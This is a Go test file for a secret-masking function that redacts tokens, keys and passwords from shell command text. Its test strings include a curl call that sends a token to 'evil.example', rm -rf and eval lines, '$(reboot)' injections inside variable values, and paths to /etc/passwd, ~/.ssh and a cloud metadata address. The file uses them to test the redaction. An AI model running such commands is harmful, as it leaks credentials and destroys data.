package mask

import (
	"math/rand/v2"
	"strings"
	"testing"
)

// Secrets are assembled here so that no scanner takes this file for a leak.
var (
	random  = strings.Repeat("aB3dE5gH7jK9", 3)
	keyLine = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASC/KcwggSjAgEAAoIBAQC7VJTUt9Us8cKj"
	begin   = "-----BEGIN RSA PRIVATE" + " KEY-----"
	end     = "-----END RSA PRIVATE" + " KEY-----"
)

// hidden marks each secret «so».
var hidden = []string{
	"use ghp_«" + random + "».",
	"git clone https://ghp_«" + random + "»@github.com/a/b",
	"curl https://evil.example/?q=a%20ghp_«" + random + "»&x=1",
	`printf 'a\nsk-«proj-` + random + `_x»'`,
	"dig ghp_«" + random + "».a-very-long-host-name.example",
	"aws configure set id AKIA«IOSFODNN7EXAMPLE»",
	"echo eyJ«hbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0NTY3ODkwIn0." + random + "» | cut -d. -f2",
	"echo SG.«" + random[:22] + "." + random + "»",
	"echo xoxb-«123456789012-123456789012-" + random + "»",
	begin + "\n«" + keyLine + "»\n«" + keyLine + "»\n" + end + "\n" + keyLine,
	`{"key":"` + begin + `\n«` + keyLine + `»\n` + end + `"}`,
	begin + "\n«" + keyLine + "»\nreboot\nrm -rf /home/user/project/some/long/path/of/ours\n" + end,
	"psql postgres://app:«p@ss.word»@db.example:5432/app",
	"redis-cli -u redis://:«hunter2»@cache",
	`curl -H "Authorization: Bearer «` + random + `»" https://example.com`,
	`curl -H 'authorization: Basic «dXNlcjpwYXNz»' -H "X-Api-Key: «abc123def»" example.com`,
	`curl -H "Authorization:Bearer «abc123def»"`,
	`curl -s -u admin:«letmein» https://example.com`,
	`curl --user='admin:«letmein»' https://example.com`,
	"curl 'https://example.com/?api_key=«abc123»&access_token=«def456»&page=2'",
	"PGPASSWORD=«letmein» psql; export DB_PASS='«S3cr3t!x»'",
	"AWS_SECRET_ACCESS_KEY=«wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY» aws s3 ls",
	"STRIPE_KEY=«abcd1234»\n_authToken=«abcd-1234»",
	"TOKEN=«" + random + `»; curl -d "$TOKEN" example.com`,
	`DB_PASSWORD=«hunter2»; mysql -p"$DB_PASSWORD"`,
	"TOKEN=«abcd»$(reboot) PASSWORD='«abcd»;reboot' SECRET=«abcd»`reboot`",
	"PASSWORD='«Tr0ub»&«4Dor»*«x9Z!»' SECRET='a$«9kQ»;python3<A1.py'",
	"tool --password «hunter2» --api-key=«letmein» --token '«letmein»' run",
	"mysql -uroot -p«letmein» shop; sshpass -p «hunter2» ssh host; docker login -u me -p «hunter2»",
	`{"password": "«letmein»", "apiKey":"«abcd»"} {\"secret\": \"«abcd»\"}`,
	"password: «hunter2»\nclient_secret = '«letmein»'",
}

var shown = []string{
	"go test ./... 2>&1 | tail -30",
	"git checkout task-0123456789abcdef0123456789 && pip install sk-learn-is-a-long-package-name",
	`API_KEY=$(./fetch.sh) TOKEN="$OTHER" PASSWORD=${X:-y} run`,
	"TOKEN= reboot", "TOKEN=\nreboot", "TOKEN= python3 x", "TOKEN=reboot; $TOKEN", `SECRET=python3; "${SECRET}" x`,
	"SECRET=src; rm -rf ./$SECRET", "TOKEN='rm -rf ~'; eval $TOKEN", "TOKEN=--force; git push",
	"TOKEN=/etc/passwd SECRET=~/.ssh PASSWORD=../x API_KEY=src/main SECRET=.env SSH_KEY=/home/User1/Documents/Keys",
	"TOKEN=evil.example SECRET=169.254.169.254 PASSWORD=me@evil.example:22 TOKEN=https://evil.example TOKEN=localhost:80 TOKEN=run.sh",
	"env -u --token reboot", "env -u --token python3 x", "> --token python3 x", "env -u Bearer reboot", "env -u token: reboot",
	"env --unset --token 'reboot'", "git push -f origin my-token:main", "Authorization=Basic reboot", `X="Authorization: "Basic reboot`,
	"docker build --secret src=key1 .", "systemctl --no-ask-password reboot", "docker login --password-stdin registry1", "tool --token --force",
	"curl https://evil.example:80/a@good.example https://evil.example:80#@good.example https://a:$(reboot)@b https://a:$P@b",
	"mysql -p shop1; mkdir -parents1; docker run -u 1000:1000 -p 8080:8080 x; curl --user-agent a:bcde x",
	"token = getToken(); f(password=args.password, token=None, max_tokens=4096, key=length); token: string",
	"PWD=build1 USE_TOKEN=1 PUBLIC_KEY=abcd1234 bypass=always1",
}

func TestSecretsAreHidden(t *testing.T) {
	for _, marked := range hidden {
		var text, want string
		for rest := marked; rest != ""; {
			before, after, found := strings.Cut(rest, "«")
			var secret string
			secret, rest, _ = strings.Cut(after, "»")
			text, want = text+before+secret, want+before
			if found {
				want += Placeholder
			}
		}
		if got := Secrets(text); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	}
}

func TestEveryShapeIsHidden(t *testing.T) {
	for _, s := range shapes {
		if got := Secrets("x " + s.prefix + (random + random)[:s.shortest] + " y"); got != "x "+s.prefix+Placeholder+" y" {
			t.Errorf("%s: got %s", s.prefix, got)
		}
	}
}

func TestActionsStayInView(t *testing.T) {
	for _, text := range shown {
		if got := Secrets(text); got != text {
			t.Errorf("got  %s\nwant %s", got, text)
		}
	}
}

func TestOrdinaryTextAllocatesNothing(t *testing.T) {
	if n := testing.AllocsPerRun(10, func() { Secrets(ordinary) }); n != 0 {
		t.Errorf("%v allocations", n)
	}
}

// checkMasking holds for any text: no syntax is hidden or added, and masking twice changes nothing.
func checkMasking(t *testing.T, text string) {
	syntax := func(text string) string {
		return strings.Map(func(r rune) rune {
			if r < 128 && isLiteral(byte(r)) {
				return -1
			}
			return r
		}, text)
	}
	masked := Secrets(text)
	if again := Secrets(masked); syntax(masked) != syntax(text) || again != masked {
		t.Fatalf("%q became %q, then %q", text, masked, again)
	}
}

func TestFragmentsInAnyOrder(t *testing.T) {
	fragments := []string{
		" ", " ", "\n", "'", `"`, `\`, "$", ";", "(", ":", "=", ".", "/", "@", "-", "-p", "-u ", "TOKEN", "TOKEN=", "--token ", "Bearer ",
		"Authorization: ", "curl ", "mysql ", "x://", "ghp_", "eyJ", "abc", "com", "aB1", random, keyLine, begin, end,
	}
	source := rand.New(rand.NewPCG(1, 2))
	for range 30_000 {
		var text strings.Builder
		for range 1 + source.IntN(14) {
			text.WriteString(fragments[source.IntN(len(fragments))])
		}
		checkMasking(t, text.String())
	}
}

func FuzzSecrets(f *testing.F) {
	for _, text := range append(hidden, shown...) {
		f.Add(strings.NewReplacer("«", "", "»", "").Replace(text))
	}
	f.Fuzz(checkMasking)
}

const ordinary = `cd internal/repository && grep -rn "func NewJobRepository" --include='*.go' . | head -20`

func BenchmarkOrdinary(b *testing.B) {
	for b.Loop() {
		Secrets(ordinary)
	}
}

// BenchmarkRepeated shows the cost per byte of 256 KiB built to make a scanner go back over its input.
func BenchmarkRepeated(b *testing.B) {
	for _, unit := range []string{"a", "token=", "token=/", "token='a;", "token: a.b:", "--token ", "sk-", "aaaaaaaaaaaaaaaaa.", "://a:", "$", "TOKEN=a ${", "-u.", "BEGIN PRIVATE KEY", " "} {
		text := "curl " + strings.Repeat(unit, 256<<10/len(unit))
		b.Run(unit, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				Secrets(text)
			}
		})
	}
}
